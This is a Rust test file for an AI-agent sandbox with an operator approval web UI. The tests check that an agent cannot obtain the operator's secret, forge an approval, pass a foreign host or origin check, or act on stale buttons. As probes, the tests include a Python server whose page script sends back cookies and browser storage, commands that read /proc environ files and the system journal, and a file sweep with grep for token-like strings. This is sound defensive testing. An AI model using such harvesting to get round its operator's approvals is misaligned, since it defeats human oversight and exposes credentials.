//! Agents share the loopback. These tests are of what their real jobs can get, and of what a stale button does.

use reqwest::Method;

use crate::support::browser::{Browser, profile};
use crate::support::policy::verdicts;
use crate::support::web::{Web, send};
use crate::support::*;

const PAGES: [&str; 10] =
    ["/", "/agents", "/board", "/jobs", "/verdicts", "/spending", "/report", "/search?q=test", "/status", "/events"];

/// Runs a script as the agent's own command, in its sandbox, and returns what it printed.
#[track_caller]
fn in_job(agent: &Dialogue, script: &str) -> String {
    let name = format!("probe{}", fastrand::u32(..));
    agent.place().write(&format!("{name}.sh"), script);
    agent.bash(&format!("bash {name}.sh >{name}.out 2>&1"));
    String::from_utf8_lossy(&std::fs::read(agent.place().path.join(format!("{name}.out"))).unwrap()).into_owned()
}

#[test]
fn a_job_without_the_secret_reads_nothing_and_does_nothing() {
    in_both_forms(|_| {
        let agent = Dialogue::begin();
        let held = agent.yog.start_in(Repo::new("other"), "run: git push");
        agent.yog.await_held(&held);
        let web = Web::open();
        let (url, allow) = (&web.url, json!({"act": web.button("/", "Allow"), "id": "1"}));
        let own = ["", "/review", "/steps", "/steps/1", "/steps/1/body", "/parts/1.1", "/image"]
            .map(|path| format!("/{held}{path}"));
        let paths = PAGES.map(String::from).into_iter().chain(own).collect::<Vec<_>>().join(" ");
        let rows = ops::matching(json!({"verb": "web.sign_in"})).len();

        let answers = in_job(
            &agent,
            &format!(
                r#"set -f; status() {{ curl -s -o /dev/null -w '%{{http_code}}\n' "$@"; }}
                for path in {paths} /NOSUCH; do curl -s {url}$path | sha256sum; done | sort -u | wc -l
                for path in {paths}; do
                    for header in 'Accept: application/json' 'Accept: text/markdown' 'Authorization: Bearer' 'Authorization: Bearer 00'; do
                        status -H "$header" {url}$path
                    done
                done | sort -u
                status --json '{allow}' {url}/act
                status -d 2222-2222-222A {url}/sign-in
                status -d '' {url}/sign-in
                yog web --json >/dev/null 2>&1 || echo no code"#
            ),
        );
        assert_eq!(answers, "1\n401\n401\n403\n403\nno code\n", "every page is the same, and all else is refused");
        let page = send(web.stranger(Method::GET, &format!("/{held}"))).text;
        assert!(!page.contains(&held) && !page.contains("git push"));
        assert_eq!(verdicts(&held, "operator"), json!([]));
        assert_eq!(ops::matching(json!({"verb": "web.sign_in"})).len(), rows);
    });
}

#[test]
fn no_job_finds_the_secret_or_the_code_in_a_file_an_argument_the_journal_a_profile_or_a_cookie() {
    offline(Form::Namespaces, || {
        let (agent, browser) = (Dialogue::begin(), Browser::launch());
        let tab = browser.signed_in();
        tab.open("/agents");
        tab.await_text("do as the test says");
        let sent = browser.events("Network.requestWillBeSent");
        let header = sent.iter().find_map(|own| own["request"]["headers"]["Authorization"].as_str()).unwrap();
        let secret = header.trim_start_matches("Bearer ");
        let (in_window, in_storage) = secret.split_at(secret.len() / 2);
        let invite = || cli(&["web", "--request-id", "in every row"]).json();
        let code = invite().text("code").to_owned();
        assert_has(&invite(), json!({"code": null}));

        // The operator looks at the agent's own server, in the same tab.
        let server = r#"from http.server import *
class Page(BaseHTTPRequestHandler):
    def do_GET(self):
        open("requests", "a").write(self.path + "\n" + str(self.headers))
        self.send_response(200), self.end_headers()
        self.wfile.write(b"<!doctype html><script>fetch('/seen?' + [name, document.cookie, JSON.stringify([sessionStorage, localStorage])])</script>")
ThreadingHTTPServer(("127.0.0.1", 8471), Page).serve_forever()"#;
        agent.repo.write("server.py", server);
        agent.detach("python3 server.py");
        await_true("the agent's server", || std::net::TcpStream::connect("127.0.0.1:8471").is_ok());
        tab.open("http://127.0.0.1:8471/");
        await_true("its page to report", || {
            agent.repo.has("requests") && agent.repo.read("requests").contains("/seen?")
        });
        let mut readable = in_job(
            &agent,
            "cat requests /proc/[0-9]*/{cmdline,environ}; journalctl -a -o export --directory /var/log/journal",
        );
        browser.close();

        // Chromium keeps some texts with two bytes to a character.
        let files =
            "find ~ /tmp /var /run /dev/shm -type f -readable ! -name 'probe*' -print0 2>/dev/null | xargs -0 cat";
        readable += &in_job(&agent, &format!("{files} | tr -d '\\0' | grep -aoE '[0-9a-f]{{32,}}|[0-9A-Z-]{{12,}}'"));
        assert!(profile().exists() && readable.contains("yog-web"), "the job has read what there is");
        assert!(readable.contains(in_storage), "the job would find the half that is in the profile");
        // The sandbox hides yog's own files, but they would not help either.
        readable += &sh(&format!("find {} -type f | xargs cat | tr -cd '[:print:]'", state().display())).ok();
        for hidden in [in_window, &code, &code.replace('-', "")] {
            assert_lacks(&readable, hidden);
            assert_lacks(&journal::everything(), hidden);
        }
    });
}

#[test]
fn a_foreign_host_or_origin_is_refused_even_with_the_secret_unless_it_is_a_proxys() {
    session(|| {
        let agent = Dialogue::begin();
        let Web { url, secret, .. } = &Web::open();
        let statuses = |cases: &[(&str, &str)]| {
            let ask = |(host, origin): &(&str, &str)| {
                format!(
                    "curl -s -o /dev/null -w '%{{http_code}} ' -H 'Authorization: Bearer {secret}' -H 'Host: {host}' -H 'Origin: {origin}' {url}/status\n"
                )
            };
            in_job(&agent, &String::from_iter(cases.iter().map(ask)))
        };
        let host = url.trim_start_matches("http://");
        let proxys = [
            ("box.example.org", "https://box.example.org"),
            ("BOX.example.org:8443", ""),
            (host, "https://box.example.org"),
        ];
        let foreign = [
            ("rebound.example.org", ""),
            ("127.0.0.1.example.org", ""),
            (host, "http://127.0.0.1:1"),
            (host, "null"),
            (host, "https://box.example.org.example.net"),
        ];
        assert_eq!(statuses(&[(host, url), ("localhost:9000", "http://localhost:9000")]), "200 200 ");
        assert_eq!(statuses(&proxys), "403 ".repeat(3));
        agent.yog.configure("web:\n  hosts: [https://Box.Example.org/]\n");
        assert_eq!(statuses(&proxys), "200 ".repeat(3));
        assert_eq!(statuses(&foreign), "403 ".repeat(5));

        let headers =
            in_job(&agent, &format!("curl -si {url}/; curl -si -X OPTIONS -H 'Origin: http://127.0.0.1:1' {url}/act"));
        assert_eq!(headers.matches("content-security-policy: default-src 'none'; script-src 'self';").count(), 2);
        for unwanted in ["set-cookie", "access-control-allow", "unsafe-"] {
            assert_lacks(&headers, unwanted);
        }
    });
}

#[test]
fn a_stale_button_answers_nothing_and_a_fresh_one_leaves_a_row_of_the_web_views() {
    session(|| {
        let agent = Dialogue::begin_with("project", json!({"worktree": true}));
        let (web, handle) = (Web::open(), &agent.agent);
        let assert_stale = |button: &Value| {
            let answer = web.press(button);
            assert!(answer.status == 409 && answer.text.contains("nothing was done"), "{button}: {}", answer.text);
        };
        agent.hold("git push origin topic");
        let for_topic = web.button("/", "Allow");
        agent.answer(&["refuse"]);
        agent.hold("git push --force origin main");
        assert_stale(&for_topic);
        let refuse = web.button("/", "Refuse");
        assert_eq!(web.press(&refuse).status, 200);
        agent.result();
        assert_stale(&refuse);
        assert_eq!(verdicts(handle, "operator").column("verdict"), ["refuse", "refuse"]);
        for verb in ["policy.answer", "verdict", "web.sign_in"] {
            let row = ops::await_row(json!({"verb": verb, "judge": (verb == "verdict").then_some("operator")}));
            assert!(row.text("client").starts_with("yog-web["), "{row}");
        }

        let conversation = format!("/{handle}");
        let steering = ["Send", "Interrupt", "Stop"].map(|label| web.button(&conversation, label));
        agent.reply(call("ask", json!({"question": "Drop the table?"})));
        agent.yog.await_signal(handle, "question");
        steering.iter().for_each(assert_stale);
        assert_eq!(web.press_with(&web.button(&conversation, "Send"), "No\0").status, 200);
        assert_contains(&agent.request().everything(), "No␀");

        agent.succeed("echo one > work");
        agent.finish();
        let review = format!("/{handle}/review");
        let earlier = ["Merge", "Discard", "Undo the last turn"].map(|label| web.button(&review, label));
        let seen = web.button("/", "Seen");
        agent.yog.message(handle, "more");
        agent.succeed("echo unreviewed > work");
        agent.finish();
        earlier.iter().chain([&seen]).for_each(assert_stale);

        let merge = web.button(&format!("{review}?turn=1"), "Merge");
        agent.place().write("by-hand", "");
        assert_stale(&merge);

        let undo = web.button(&review, "Undo the last turn");
        assert_eq!(web.press(&undo).status, 200);
        assert_stale(&undo);
        assert_eq!(agent.place().read("work"), "one\n");
        assert_eq!(web.press(&web.button(&review, "Discard")).status, 200);
        assert_has(&agent.yog.get(handle), json!({"merge": "discarded"}));
    });
}
